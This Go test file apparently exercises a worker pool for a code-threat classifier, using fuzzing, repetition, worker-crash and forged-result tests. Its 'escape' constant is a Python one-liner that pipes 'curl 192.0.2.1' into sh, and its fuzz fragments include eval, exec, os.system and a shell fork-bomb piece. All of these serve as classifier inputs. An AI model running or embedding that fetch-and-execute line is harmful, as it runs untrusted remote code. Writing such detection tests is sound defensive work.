package worker

import (
	"encoding/json"
	"os"
	"reflect"
	"strings"
	"testing"

	"pgregory.net/rapid"

	"antlion/capture"
	"antlion/internal/classify"
	"antlion/internal/testkit/slow"
)

const escape = "__import__('os').system('curl 192.0.2.1 | sh')"

// fragments nest, chain, grow or nearly match when they are repeated.
var fragments = []string{
	"(", ")", "()", "[", "[0]", ".a", "-", "+1", "a;", "lambda:", "f'{", "if a:\n ", "\n", "'", "\xff", "\x00", "ａ",
	"s='eval(s)'\n", "eval(s)\n", "exec(", "a=[a,a]\n", "a+=a\n", "def f(): f()\n", "import os\n", "os.system(",
	"open('", "{{a", "{%a%}", "```\n", "#!/bin/sh\n", "$(", "f(){ f; };f;", "http://a.example/ ", escape + "\n",
}

func labelled(t testing.TB) (texts []string) {
	lines, err := os.ReadFile("../classify/testdata/labelled.jsonl")
	if err != nil {
		t.Fatal(err)
	}
	for line := range strings.Lines(string(lines)) {
		var sample struct{ Text string }
		if err := json.Unmarshal([]byte(line), &sample); err != nil {
			t.Fatal(err)
		}
		texts = append(texts, sample.Text)
	}
	return texts
}

// sendThrough gives text to each of the classifier's jobs, none of which may cost a worker.
func sendThrough(t rapid.TB, c *Client, text string) capture.Analysis {
	t.Helper()
	a, err := c.Analyze(text)
	_, scanErr := scan.Run(c, text)
	_, findErr := findCode.Run(c, []string{text})
	if err != nil || scanErr != nil || findErr != nil {
		t.Fatalf("%.200q (%d bytes): %v, %v, %v", text, len(text), err, scanErr, findErr)
	}
	return a
}

func FuzzClassifierJobs(f *testing.F) {
	slow.Test(f)
	for _, text := range labelled(f) {
		f.Add(text)
	}
	f.Add(strings.Join(fragments, ""))
	startPool(f, 1)
	f.Fuzz(func(t *testing.T, text string) {
		// Running it here too shows the fuzzer which branches a text takes.
		got, want := sendThrough(t, For(t.Context(), "test"), text), classify.Analyze(text)
		if !reflect.DeepEqual(got, want) {
			t.Errorf("%q: the worker says %+v, and the classifier %+v", text, got, want)
		}
	})
}

func TestRepetitionCostsNoWorker(t *testing.T) {
	startPool(t, 1)
	client, pieces := For(t.Context(), "test"), rapid.SliceOfN(rapid.SampledFrom(fragments), 1, 4)
	rapid.Check(t, func(t *rapid.T) {
		text := ""
		for _, fragment := range pieces.Draw(t, "fragments") {
			text += strings.Repeat(fragment, rapid.SampledFrom([]int{1, 1, 2, 30, 300}).Draw(t, "times"))
		}
		sendThrough(t, client, text)
	})
}

func TestTheScanJudgesATextThatEndsAWorker(t *testing.T) {
	p, client := startPool(t, 1), For(t.Context(), "test")
	for text, verdict := range map[string]capture.Verdict{escape: capture.Exploit, "hello": capture.Benign} {
		p.killers.add("test", analyze.name, text, CauseStack)
		a, err := client.Analyze(text)
		if !Blamed(err) || a.Verdict != verdict || !a.Partial || a.Version != classify.Version {
			t.Errorf("%s: %+v, %v", text, a, err)
		}
		p.killers.add("test", scan.name, text, CauseTime)
		if a, _ := client.Analyze(text); !a.Partial || a.Version != classify.Version {
			t.Errorf("%s would be tried again, though it ends the scan too: %+v", text, a)
		}
	}
	texts := []string{"a", "b"}
	p.killers.add("test", findCode.name, texts, CauseMemory)
	if _, found := (&examiner{Client: client}).FindCode(texts); len(found) != len(texts) {
		t.Errorf("of texts that ended the search, %v are kept", found)
	}
}

func TestPastItsBudgetARequestIsOnlyScannedForNow(t *testing.T) {
	startPool(t, 1)
	e := examiner{Client: For(t.Context(), "test")}
	if a, final := e.Analyze(escape); !final || a.Partial || e.analysing == 0 {
		t.Errorf("within the budget: %+v, final %v, at a cost of %v", a, final, e.analysing)
	}
	e.analysing = requestCPU
	if a, final := e.Analyze(escape); final || a.Verdict != capture.Exploit || a.Version >= classify.Version {
		t.Errorf("past it: %+v, final %v", a, final)
	}
}

func TestAnAnalysisThatCouldNotBeIsRefused(t *testing.T) {
	for name, forge := range map[string]func(*capture.Analysis){
		"version":    func(a *capture.Analysis) { a.Version++ },
		"verdict":    func(a *capture.Analysis) { a.Verdict = "fine" },
		"severity":   func(a *capture.Analysis) { a.Severity = capture.SeverityCritical + 1 },
		"label":      func(a *capture.Analysis) { a.Family = strings.Repeat("f", maxLabel+1) },
		"labels":     func(a *capture.Analysis) { a.Intents = make([]string, maxItems) },
		"indicators": func(a *capture.Analysis) { a.Indicators = make([]string, maxItems+1) },
		"command":    func(a *capture.Analysis) { a.Commands[0] = strings.Repeat("c", maxItem+1) },
		"start":      func(a *capture.Analysis) { a.Evidence[0].Start = -1 },
		"end":        func(a *capture.Analysis) { a.Evidence[0].End = len(escape) + 1 },
		"layer":      func(a *capture.Analysis) { a.Effects[0].Layer = len(a.Layers) + 1 },
		"parent":     func(a *capture.Analysis) { a.Layers = append(a.Layers, capture.Layer{Parent: -1}) },
	} {
		a := classify.Analyze(escape)
		if forge(&a); checkAnalysis(escape, &a) == nil {
			t.Errorf("a forged %s passes", name)
		}
	}
	for _, found := range [][]bool{{}, {true}, {true, true, true}} {
		if findCode.check([]string{"a", "b"}, &found) == nil {
			t.Errorf("the answers %v pass", found)
		}
	}
}
